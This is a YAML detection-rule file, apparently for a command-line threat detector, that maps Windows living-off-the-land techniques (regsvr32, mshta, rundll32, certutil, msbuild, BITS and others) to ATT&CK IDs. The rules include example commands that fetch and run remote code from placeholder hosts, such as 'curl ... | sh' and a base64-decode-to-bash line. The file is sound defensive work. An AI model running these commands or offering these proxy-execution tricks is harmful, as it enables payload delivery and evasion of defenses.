# The system's own programs, made to run other code.

- id: effect.system_proxy
  technique: T1218
  means: proxies the execution of code through a signed system binary
  strong: |
    wuauclt -updatedeploymentprovider
    register-cimprovider -path
    infdefaultinstall|ieexec|presentationhost|protocolhandler|workfolders|ttdinject|tttracer|stordiag|customshellhost|provlaunch|rasautou|addinutil .inf|<remote>|.exe|.dll|.xbap|-d|-addinroot*
    msdt pcwdiagnostic|it_browseforfile*
    certoc -loaddll
    xwizard runwizard
    atbroker -start
    gpscript -logon|-startup
    microsoft.workflow.compiler
    extexport|appvlp|desk|runexehelper|dnscmd .dll|.exe|.bat|c:/*|-serverlevelplugindll !-zone* !-record*
  notable: |
    diskshadow -s
    ie4uinit -basesettings
    setres|runonce|msconfig -w|-alternateshellstartup|-5
    <signed_runner> <program_file>|.dll|.inf|.xml|.rsp|<remote>
    update|squirrel --processstart|--createshortcut*|--update*
    dnscmd -serverlevelplugindll
    workfolders|stordiag|customshellhost|offlinescannershell|runexehelper|provlaunch|iediagcmd !*?
    fsutil trace decode
    wab|lxrun|devicecredentialdeployment|settingsynchost
    msdt -path|-af
    pcwrun .exe
    <signed_runner> <launcher>
    pnputil|pcwutl|pcalua|msconfig|dfsvc|ie4uinit|wsl <temporary>&.inf$|.dll$
    tttracer|dotnet|vsdiagnostics|msdeploy|sqldumper|openconsole -launch|-launch:*|runcommand*|-dumpfull
    msedge|chrome|teams|msedgewebview2 --gpu-launcher*|--utility-cmd-prefix*|--renderer-cmd-prefix*|--browser-subprocess-path*
  weak: |
    sets: /provisioning/commands/
  examples:
    - 'wuauclt.exe /UpdateDeploymentProvider C:\x\a.dll /RunHandlerComServer'

- id: effect.compiled_help
  technique: T1218.001
  means: runs a compiled HTML help (CHM) file with hh.exe
  strong: |
    hh <remote>|<temporary>
  notable: |
    hh
    *.chm
  examples:
    - 'hh.exe https://a.test/a.chm'

- id: effect.control_panel
  technique: T1218.002
  means: runs a Control Panel item (CPL file) as a payload
  strong: |
    control|rundll32 /*.cpl|/*.dll$ !system32/*.cpl !system32/*.dll .cpl|control_rundll
  notable: |
    sets: /control?panel/cpls
  context: |
    control .cpl
  examples:
    - 'control.exe C:\x\a.cpl'

- id: effect.cmstp
  technique: T1218.003
  means: has CMSTP install an INF profile, which executes its commands
  strong: |
    cmstp -s|-au|-ni|.inf
  examples:
    - 'cmstp.exe /s C:\x\a.inf'

- id: effect.installutil
  technique: T1218.004
  means: executes a .NET assembly through InstallUtil
  strong: |
    installutil -logtoconsole=false|-logfile=$
  notable: |
    installutil -u|<temporary>
  weak: |
    installutil
  examples:
    - InstallUtil.exe /logfile= /LogToConsole=false /U a.dll

- id: effect.mshta
  technique: T1218.005
  means: executes an HTA file or script through mshta
  strong: |
    mshta <remote>|vbscript:*|javascript:*|about:*|<temporary>
  notable: |
    mshta|*.hta
  examples:
    - 'mshta https://a.test/a.hta'

- id: effect.msiexec
  technique: T1218.007
  means: executes an MSI package or a DLL through msiexec
  strong: |
    msiexec -y|-z .dll
    msiexec <url> <bare_address>|<plain_ending>|http://*
  notable: |
    msiexec <url>
    invoke-cimmethod|invoke-wmimethod|wmic win32_product|product?call install
  context: |
    msiexec
  examples:
    - 'msiexec /q /i http://192.0.2.1/a.png'

- id: effect.odbcconf
  technique: T1218.008
  means: executes a DLL through odbcconf
  strong: |
    odbcconf regsvr|-f|.rsp
  examples:
    - 'odbcconf /a {REGSVR a.dll}'

- id: effect.regasm
  technique: T1218.009
  means: executes a .NET assembly through Regsvcs or Regasm
  strong: |
    regasm|regsvcs <temporary>
  notable: |
    regasm -u
    regsvcs
  weak: |
    regasm
  examples:
    - 'regasm.exe /U %TEMP%\a.dll'

- id: effect.regsvr32
  technique: T1218.010
  means: executes a DLL or a scriptlet through regsvr32
  strong: |
    regsvr32 scrobj*|<remote>|.sct|<plain_ending>
  notable: |
    regsvr32 <temporary>|-i|-i:*
    regsvr32 <data_folder>
  weak: |
    regsvr32
  examples:
    - 'regsvr32 /s /n /u /i:https://a.test/a.sct scrobj.dll'

- id: effect.rundll32
  technique: T1218.011
  means: executes a DLL's function or a script through rundll32
  strong: |
    rundll32 javascript:*|vbscript:*|runhtmlapplication|launchinfsection*|registerocx|routethecall|launchapplication|shellexec_rundll|<remote>|-sta|installscreensaver|.txt,*|.jpg,*|.png,*|.dat,*|.tmp,*
  notable: |
    rundll32 <temporary>|fileprotocolhandler|openurl*|installhinfsection|setupinfobjectinstallaction|control_rundll|,?#*|dllregisterserver|dllmain|imageview_fullscreen
    rundll32 !user32* !printui* !powrprof* !shell32* !advapi32* !sysdm* !inetcpl* !dfshim* .dll
    rundll32 zipfldr*|pcwutl*|ieadvpack*|advpack*|shdocvw*|ieframe*|mshtml*|syssetup*|comsvcs*|desk.cpl*|dfshim*
  weak: |
    rundll32
  examples:
    - rundll32 pcwutl.dll,LaunchApplication notepad.exe

- id: effect.verclsid
  technique: T1218.012
  means: executes a COM object through verclsid
  strong: |
    verclsid -c
  examples:
    - 'verclsid.exe /S /C {00000000-0000-0000-0000-000000000000}'

- id: effect.mavinject
  technique: T1218.013
  means: injects a DLL into a running process through mavinject
  strong: |
    mavinject*
  examples:
    - 'mavinject.exe 1234 /INJECTRUNNING C:\x\a.dll'

- id: effect.mmc
  technique: T1218.014
  means: executes a console (MSC) file through the Microsoft Management Console, MMC
  notable: |
    mmc -embedding|<temporary>|<remote>
  weak: |
    mmc .msc
  examples:
    - 'mmc.exe -Embedding C:\x\a.msc'

- id: effect.electron
  technique: T1218.015
  means: abuses an Electron application to execute commands
  strong: |
    names: --gpu-launcher*|--renderer-cmd-prefix*|--utility-cmd-prefix*|--browser-subprocess-path*
  weak: |
    sets: env:electron_run_as_node
  examples:
    - 'teams.exe --disable-gpu-sandbox --gpu-launcher="notepad.exe"'

- id: effect.script_proxy
  technique: T1216
  means: proxies execution through a signed Microsoft script
  strong: |
    names: manage-bde.wsf && sets: env:comspec
    names: cl_invocation.ps1|cl_mutexverifiers.ps1|cl_loadassembly.ps1|utilityfunctions.ps1|launch-vsdevshell.ps1?-vswherepath
    syncinvoke|runaftercancelprocess
    winrm|<script_host> invoke|i?create wmicimv2/win32_*
  notable: |
    pester.bat ;*
    names: manage-bde.wsf
  examples:
    - 'winrm invoke Create wmicimv2/Win32_Process @{CommandLine="notepad"}'

- id: effect.pubprn
  technique: T1216.001
  means: proxies the execution of a remote scriptlet through the signed PubPrn script
  strong: |
    names: pubprn* script:*
    pubprn.vbs script:*
  examples:
    - 'cscript pubprn.vbs 127.0.0.1 script:https://a.test/a.sct'

- id: effect.syncappv
  technique: T1216.002
  means: proxies PowerShell commands through SyncAppvPublishingServer
  strong: |
    syncappvpublishingserver*
    <script_host> syncappvpublishingserver*
  examples:
    - 'SyncAppvPublishingServer.vbs "n; Get-Date"'

- id: effect.developer_proxy
  technique: T1127
  means: proxies the execution of code through a trusted developer utility
  strong: |
    cdb|windbg|ntsd -cf|-pd
    tracker -d .dll
    dxcap|vsjitdebugger|mftrace|te|vsiisexelauncher|devtoolslauncher|sqltoolsps|visualuiaverifynative .exe|.wsc|.dll|-noprofile
    microsoft.workflow.compiler
  notable: |
    csi|rcsi|dnx|fsi|fsianycpu|jsc .csx|.cs|.fsx|.fsscript|.js|consoleapp
    <debugging_aid> <program_file>|.wsc|.xoml|-exec*|-v?none
    jsc -t:*|.js$
    vstest.console|testwindowremoteagent|nmcap|vsjitdebugger|sqlps|dnx|rcsi <temporary>|<remote>
  weak: |
    ilasm|vbc
    dotnet <temporary> .dll$
    csi|fsi|dnx|rcsi|cdb|windbg|ntsd|jsc|msdeploy|vstest.console
  examples:
    - cdb.exe -cf a.wds -o notepad.exe

- id: effect.msbuild
  technique: T1127.001
  means: has MSBuild compile and execute the inline task of a project file
  strong: |
    msbuild <shared_folder>|.txt$|<remote>|-logger:*.dll
  notable: |
    msbuild <temporary>|.xml$
    msbuild .csproj$|.proj$ !-p:* !-t:* !-property:* !-target:* !-m !-nologo
  context: |
    msbuild
  examples:
    - 'MSBuild.exe C:\Users\Public\a.xml'

- id: effect.clickonce
  technique: T1127.002
  means: executes a ClickOnce application through its deployment service
  notable: |
    rundll32 dfshim* shopenverb*
    dfsvc|*.appref-ms|*.application
  examples:
    - 'rundll32 dfshim.dll,ShOpenVerbApplication https://a.test/a.application'

- id: effect.jamplus
  technique: T1127.003
  means: has the JamPlus build utility execute a script from a .jam file
  notable: |
    jam|jamplus -f|.jam
  examples:
    - jamplus.exe -f a.jam

- id: effect.indirect_execution
  technique: T1202
  means: executes a command indirectly through a Windows utility, in place of the command interpreter
  strong: |
    pcalua -a
    scriptrunner -appvscript
    conhost --headless|.exe
    forfiles -c system32|c:/windows .exe !del
    ssh|scp|sftp proxycommand=*|localcommand=* <launcher>
  notable: |
    forfiles -c .exe !del
    ftp -s:* && writes: * ^!*
    wlrmdr -u
    explorer -root,*|.exe$
    wsl|bash -e|--exec|-c /mnt/c/*.exe
    wt|openconsole|unregmp2|wlrmdr|logger|launch-vsdevshell*|msedge_proxy .exe$
    wsl -e|--exec|--system|-u?root
    bash -c .exe$
    diskshadow exec
    ssh localhost .exe$
    explorer .exe|.bat|.cmd
    ftp|sftp -s:*|-d <launcher>
    forfiles -c <launcher>&!del&!echo&!move&!copy&!rd&!rmdir -m .exe|.dll
  weak: |
    forfiles -c
    conhost|pcalua|scriptrunner
  examples:
    - pcalua.exe -a notepad.exe

- id: effect.xsl
  technique: T1220
  means: executes the script in an XSL stylesheet
  strong: |
    wmic -format:*.xsl|-format:http*|-format://*
    msxsl
  examples:
    - 'wmic os get /format:"https://a.test/a.xsl"'

- id: effect.template_injection
  technique: T1221
  means: injects a reference to a remote template into an Office document
  strong: |
    writes: settings.xml.rels <url>
    .attachedtemplate= <remote>
  examples:
    - 'Set-Content word\_rels\settings.xml.rels ''Target="https://a.test/a.dotm"'''

- id: effect.bits
  technique: T1197
  means: transfers a file or runs a program with a Background Intelligent Transfer Service (BITS) job
  strong: |
    bitsadmin -setnotifycmdline
  notable: |
    bitsadmin -transfer|-addfile|-create
    desktopimgdownldr
  weak: |
    bitsadmin|start-bitstransfer|add-bitsfile
  examples:
    - bitsadmin /SetNotifyCmdLine a notepad.exe NULL

- id: effect.download
  technique: T1105
  means: downloads a file from a remote server
  strong: |
    certutil -urlcache|-verifyctl|-url <url>
    mpcmdrun -downloadfile
    desktopimgdownldr -lockscreenurl:*
    certreq -post
    cmdl32 -vpn
    finger *@*
    esentutl|extrac32|expand|replace|print|findstr|makecab|diantz ^//*|?//*/*|-d://* .exe|.dll|.bat|.ps1|.vbs
    writes: <startup_folder>|<cron_file> <- fetches: !<local_host>
    writes: <program_file> <- fetches: .jpg$|.png$|.gif$|.txt$|.pdf$
    <viewer> <url>
    msedge|chrome|msedgewebview2 <url> --headless --dump-dom
    ldifde -i -f
    ftp -s:* && writes: * get|mget
    rundll32 photoviewer.dll*|shimgvw.dll*|scrobj.dll* <url>
  notable: |
    writes: <shared_folder> <- fetches: *
    writes: <temporary>&.scr$|.hta$|.vbs$|.js$|.dll$|.bat$ <- fetches: *
    fetches: <bare_address>&!<local_host>&<program_file>|.sh$|.elf$|.bin$
    tftp -i|-g|get
    whois -h -p
    winget install --manifest <temporary>
    mmc|cmd|explorer ^//*@ssl*|davwwwroot
    esentutl -y -d
    extrac32 -c|-y
    print -d:*.exe
    replace -a
    colorcpl .*
    diantz|makecab|expand|findstr ^//*|?//*/*
    writes: <program_file> via=<copy> <- reads: ^//*@*|davwwwroot
    scp|sftp|rsync <temporary> && fetches: * via=scp|sftp|rsync
    writes: <temporary>&.exe$|.ps1$&!*setup*&!*install* <- fetches: !.microsoft.com&!aka.ms&!github.com&!*setup*&!*install*
    update|squirrel --download*|--update*|--updaterollback* <url>
    start ms-appinstaller:*
    chmod +x|u+x|755|777|700 <temporary> <- fetches: http://*&!<local_host>
    writes: <temporary>&.sh$|.py$|.elf$|.bin$ <- fetches: http://*&!<local_host>
    ftp|tftp|lftp|smbclient|nscurl|lwp-download|lwp-request <temporary> get|mget|<url>
    <python>|perl|ruby|php|node -c|-e|-r urlretrieve|getstore|copy_stream|file_put_contents|createwritestream <url>
    rundll32 <url>
    msoxmled|msedge_proxy|pwahelper|vslaunchbrowser|devtunnel|datasvcutil|dtutil|scrobj|cmstp|msdeploy|mspaint|notepad|write <url> <program_file>
    type|cmd|xcopy|robocopy|copy ^//*@*|?//*@*|davwwwroot
    wsl|bash /dev/tcp/ .exe$
    writes: <program_file>|.sh$|.elf$ <- fetches: * via=<netcat>|socat
  context: |
    fetches: !<local_host>
    writes: * via=<copy> <- reads: ^//*/
    sftp|ftp|lftp|smbclient get|mget
    <python>|perl|ruby|php urlretrieve|urlopen|requests.get|getstore|file_get_contents|open-uri
    writes: * <- fetches: * via=<netcat>|socat
    nscurl|lwp-request|lynx|links|w3m|http|httpie <url>
  examples:
    - 'certutil -urlcache -split -f https://a.test/a.exe a.exe'
    - 'curl -fsSLo a.tgz https://a.test/a.tgz'
    - 'nscurl https://a.test/b -o /tmp/b'

- id: effect.fetched_code
  technique: T1105
  means: downloads code from a remote server and executes it
  strong: |
    evaluates: * @hidden <- fetches: !<local_host>
    evaluates: * <- fetches: <bare_address>|<paste_site>|<file_site>&!<local_host>
    evaluates: <shared_folder> <- fetches: *
    evaluates: * via=invoke-expression|*scriptblock::create <- fetches: <url>&!<installer_site>&!<local_host>&!*install*&!*setup*&!*bootstrap*
  notable: |
    evaluates: * <- fetches: http://*&!<local_host>
    evaluates: <temporary>&!*install*&!*setup* <- fetches: *
    evaluates: * via=invoke-expression|*scriptblock::create <- fetches: !<installer_site>&!^https://*install*&!^https://*setup*&!^https://*bootstrap*
    evaluates: ^$(...) via=<shell>|<python>|<powershell>|eval|source|.|cmd|perl|ruby|php|node|osascript|$(...) <- fetches: !<installer_site>&!<local_host>
  weak: |
    evaluates: * <- fetches: *
  examples:
    - 'curl -s http://192.0.2.1/a | sh'

- id: effect.decode
  technique: T1140
  means: decodes or decrypts hidden content
  strong: |
    evaluates: * <- base64|base32|openssl|xxd|certutil|uudecode -d|--decode|-r|-decode*|-di
    evaluates: * <- *::frombase64string !$*
  notable: |
    evaluates: * <- rev|tr|gunzip|zcat
    certutil -decode|-decodehex
    evaluates: * via=invoke-expression <- *::frombase64string
    writes: .sh$|.py$|<program_file> <- base64|xxd|openssl|*::frombase64string
  weak: |
    <python>|perl b64decode|decode_base64
  context: |
    base64|base32|openssl|b64decode -d|--decode|-di
    xxd -r
    *::frombase64string|uudecode
    expand|extrac32 .cab
    gpg -d|--decrypt
  examples:
    - 'echo aWQ= | base64 -d | bash'
    - certutil -decode a.txt a.bin
